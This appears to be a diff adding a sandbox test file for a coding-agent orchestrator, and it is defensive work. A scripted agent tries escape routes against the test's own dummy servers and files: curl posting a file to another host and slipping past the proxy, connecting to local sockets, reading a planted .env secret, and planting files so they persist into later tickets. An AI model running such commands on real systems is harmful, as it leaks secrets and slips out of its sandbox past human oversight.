@@ -1,0 +1,208 @@
+/** What a misled agent might try, through the built program, on files and servers of the test's own. */
+import { spawnSync } from "node:child_process";
+import { chmodSync, existsSync } from "node:fs";
+import { join } from "node:path";
+import { expect, onTestFinished, test } from "vitest";
+import { play, startHerdr } from "../../packages/testkit/src/index.ts";
+import { exposedDirectory, plant } from "../support/files.ts";
+import { describeWith } from "../support/needs.ts";
+import { dummyServer } from "../support/servers.ts";
+import { cli, commit, ready, run, setStage } from "../support/stage.ts";
+import { needs, root } from "../support/tools.ts";
+
+const NOBODY = 65_534;
+const connects = (where) => `${process.execPath} -e 'net.connect(${where}, () => process.exit(0))'`;
+/** Reports all that the model has been told since the command. */
+const echo = ({ messages }) => {
+  const texts = messages.map(({ text }) => text).join("\n");
+  return ready(texts.slice(texts.lastIndexOf("output:begin")));
+};
+const shell = (script) => ({ bash: `echo "output:"begin\n${script}\necho "output:"end` });
+
+async function tryEverything({ agent, sandbox, user }) {
+  const outside = exposedDirectory();
+  const stage = await setStage({ agent, settings: { SANDBOX: sandbox } });
+  const name = `superagent-test-${crypto.randomUUID()}`;
+  const [local, elsewhere] = [await dummyServer(), await dummyServer("127.0.0.2")];
+  await Promise.all([dummyServer(join(outside, "socket")), dummyServer(`\0${name}`)]);
+  const secret = plant(join(outside, "project/.env"));
+  // Open to every user, so that only the sandbox can be what refuses.
+  for (const path of [outside, join(outside, "socket"), stage.directory]) chmodSync(path, 0o777);
+  const attempts = {
+    "send to another host": `curl -sf -d @README.md ${elsewhere.url}`,
+    "send to another host, passing the proxy": `curl -sf --noproxy '*' -d @README.md ${elsewhere.url}`,
+    "reach a service on localhost": `curl -sf ${local.url}`,
+    "reach a service on localhost through the proxy": `curl -sf --noproxy '' ${local.url}`,
+    "reach an abstract socket": connects(`"\\0${name}"`),
+    "reach a Unix socket": connects(`"${outside}/socket"`),
+    "read another project": `grep -q planted ${secret}`,
+    "write to the trusted cache": `mkdir -p ${stage.state}/agents/caches/agent && touch ${stage.state}/agents/caches/agent/planted`,
+  };
+  const tries = Object.entries(attempts).map(
+    ([what, command]) => `if (${command}) >/dev/null 2>&1; then echo "could ${what}"; fi`,
+  );
+  const planting =
+    'mkdir -p "$XDG_CACHE_HOME"; for file in "$PI_CODING_AGENT_DIR$CODEX_HOME/AGENTS.md" ~/planted "$XDG_CACHE_HOME/planted"; do echo "left-"behind > "$file" || echo "could not plant"; done';
+  stage.model.script = play([
+    [/First/, shell([`echo "user $(id -u)"`, ...tries, planting, "sleep 1"].join("\n")), echo],
+    [
+      /Second/,
+      shell('for file in ~/planted "$XDG_CACHE_HOME/planted"; do test -e "$file" && echo "found a file"; done'),
+      echo,
+    ],
+  ]);
+  if (user) spawnSync("chown", ["-R", `${user}:${user}`, stage.home, stage.tokenFile]);
+  const started = await run(process.execPath, [cli, "start"], {
+    env: stage.env,
+    cwd: stage.directory,
+    uid: user,
+    gid: user,
+  });
+  expect(started).toMatchObject({ code: 0 });
+
+  stage.repo.openIssue("maintainer", "First");
+  const first = await stage.notice(1, /output:end/);
+  const earlier = stage.model.requests.length;
+  stage.repo.openIssue("maintainer", "Second");
+  const second = await stage.notice(2, /output:end/);
+  expect(first).toContain(`user ${user ?? process.getuid()}`);
+  return {
+    all: Object.keys(attempts),
+    could: [...first.matchAll(/^could (.*)$/gm)].map(([, what]) => what),
+    reached: [...local.asked, ...elsewhere.asked].length,
+    passedOn: [
+      second.includes("found a file"),
+      JSON.stringify(stage.model.requests.slice(earlier)).includes("left-behind"),
+    ],
+    isTold: first.includes(`The sandbox refused a connection to ${elsewhere.host}`),
+    isShown: (await stage.cli("show", "1")).output.includes(`To allow it: PI_SUPERAGENT_NETWORK=${elsewhere.host}`),
+  };
+}
+
+const CLOSED = { could: [], reached: 0, passedOn: [false, false], isTold: true, isShown: true };
+
+for (const agent of process.env.TEST_AGENTS?.split(",") ?? ["pi", "codex"]) {
+  describeWith([needs.sandbox, needs.agents], `the ways out, for ${agent}`, () => {
+    test("S-31 S-54 each is closed, the agent and the timeline are told of a refused host, and nothing reaches the next ticket or the judge", async () => {
+      expect(await tryEverything({ agent, sandbox: "on" })).toMatchObject(CLOSED);
+    });
+
+    test("S-31 each is open without the sandbox", async () => {
+      const { all, could, passedOn } = await tryEverything({ agent, sandbox: "off" });
+      expect([could, passedOn[0]]).toEqual([all, true]);
+    });
+  });
+
+  describeWith([needs.sandbox, needs.agents, needs.root], `the ways out, for ${agent} and a user without root`, () => {
+    test("S-31 S-54 each is closed", async () => {
+      expect(await tryEverything({ agent, sandbox: "on", user: NOBODY })).toMatchObject(CLOSED);
+    });
+  });
+}
+
+describeWith(needs.sandbox, "work behind the proxy", () => {
+  test("S-54 a project installs from npm's own registry, and its tests start a server and use a forwarded port", async () => {
+    const database = await dummyServer();
+    const files = {
+      "package.json": JSON.stringify({
+        scripts: { test: "node --test --test-reporter=tap" },
+        dependencies: { ws: "8.18.0" },
+      }),
+      ".gitignore": "node_modules\npackage-lock.json\n",
+      "app.test.js": `
+        const { test } = require("node:test");
+        const { equal } = require("node:assert");
+        const { once } = require("node:events");
+        const { WebSocket, WebSocketServer } = require("ws");
+        test("a server of its own", async () => {
+          const server = new WebSocketServer({ port: 0 }).on("connection", (socket) => socket.close(4000));
+          equal((await once(new WebSocket("ws://localhost:" + server.address().port), "close"))[0], 4000);
+          server.close();
+        });
+        test("a forwarded port", async () => equal(await (await fetch("http://localhost:${database.port}")).text(), "dummy"));`,
+    };
+    const cues = [[/The task/, shell("npm install --no-audit 2>&1 && npm test"), echo]];
+    const stage = await setStage({ repository: { files }, cues, settings: { FORWARD_PORTS: database.port } });
+    const registry = (await run("npm", ["config", "get", "registry"], { cwd: root })).stdout;
+    plant(join(stage.home, ".npmrc"), `registry=${registry}`);
+    for (const [name, value] of Object.entries(process.env))
+      if (/^((https?|no)_proxy|NODE_EXTRA_CA_CERTS)$/i.test(name)) stage.env[name] = value;
+    await stage.start();
+    stage.repo.openIssue("maintainer", "The task");
+    expect(await stage.notice(1, /output:end/)).toMatch(/pass 2\n.*fail 0/);
+  });
+});
+
+describeWith([needs.sandbox, needs.agents], "PREPARE", () => {
+  test("S-54 S-31 it has no model key, fills the next ticket's cache, and has the agent's rules once an agent has written", async () => {
+    const log = '"$XDG_CACHE_HOME/log"';
+    // Both kinds of network refuse this server. A closed one does so by its name; an open one gets as far as its address.
+    const { port } = await dummyServer();
+    const prepare = `curl -s --noproxy '' http://localhost:${port}; echo "prepared key=$ANTHROPIC_API_KEY" >> ${log}`;
+    const show = shell(`cat ${log}; echo "by an agent" >> ${log}; test -n "$ANTHROPIC_API_KEY" && echo "has a key"`);
+    const cues = [
+      [/Again/, show, echo],
+      [/First/, commit("a.txt", "a"), show, echo],
+      [/Second/, show, echo],
+    ];
+    const stage = await setStage({ agent: "pi", cues, settings: { PREPARE: prepare } });
+    stage.env.ANTHROPIC_API_KEY = "dummy-key-for-the-agent";
+    await stage.start();
+    stage.repo.openIssue("maintainer", "First");
+    await stage.notice(1, /Ready for review/);
+    const first = stage.ticket();
+    const second = stage.repo.openIssue("maintainer", "Second");
+    expect(await stage.notice(second.number, /output:end/)).toMatch(/begin\nprepared key=\nprepared key=\nhas a key/);
+
+    // A new workspace, on the branch that the agent wrote.
+    process.kill(stage.workerPid(first), "SIGTERM");
+    await expect.poll(() => stage.tickets()[0].assignment).toBeNull();
+    await run("rm", ["-r", join(stage.state, "work", first.id)]);
+    stage.repo.comment("maintainer", 1, "Again");
+    const refusals = () =>
+      stage
+        .read((store) => store.timeline({ ticket: first.id }))
+        .flatMap(({ text }) => /NETWORK=(.*)/.exec(text)?.[1] ?? []);
+    await expect.poll(refusals).toEqual([`127.0.0.1:${port}`, `localhost:${port}`]);
+  });
+});
+
+describeWith(needs.sandbox, "a disk that runs low", () => {
+  test("S-56 the caches go, no new ticket starts, the thread and doctor say why, and it starts once there is room", async () => {
+    const stage = await setStage({ cues: [[/The task/, ready("Done.")]], settings: { MIN_FREE_GB: 1e9 } });
+    const cache = plant(join(stage.state, "agents/caches/for-other/file"));
+    await stage.start();
+    stage.repo.openIssue("maintainer", "The task");
+    await stage.notice(1, /no new ticket starts/);
+    expect([existsSync(cache), existsSync(stage.workspace())]).toEqual([false, false]);
+    expect((await stage.cli("doctor")).output).toMatch(
+      /✓ network: agents reach the common package registries.*✓ limits: .*✗ disk: .*MIN_FREE_GB/s,
+    );
+    stage.configure({ MIN_FREE_GB: 0 });
+    await stage.cli("restart");
+    await stage.notice(1, /Done/);
+  });
+});
+
+describeWith(needs.sandbox, "herdr", () => {
+  test("S-31 cannot be told of an agent's session, so it has nothing to relaunch, even if the folder above its socket is readable", async () => {
+    const stage = await setStage({
+      settings: { WORKERS: "herdr", SANDBOX_READ: "~/.config" },
+    });
+    const socket = join(stage.home, ".config/herdr/herdr.sock");
+    plant(join(stage.home, ".config/herdr/config.toml"), "");
+    const readable = plant(join(stage.home, ".config/readable"), "readable\n");
+    const herdr = await startHerdr(socket, stage.env);
+    onTestFinished(herdr.close);
+    stage.model.script = play([
+      [
+        /The task/,
+        shell(`cat ${readable}; env | grep HERDR; ${connects(`"${socket}"`)} 2>/dev/null && echo reached`),
+        echo,
+      ],
+    ]);
+    await stage.start();
+    stage.repo.openIssue("maintainer", "The task");
+    expect(await stage.notice(1, /output:end/)).toContain("output:begin\nreadable\noutput:end");
+  });
+});
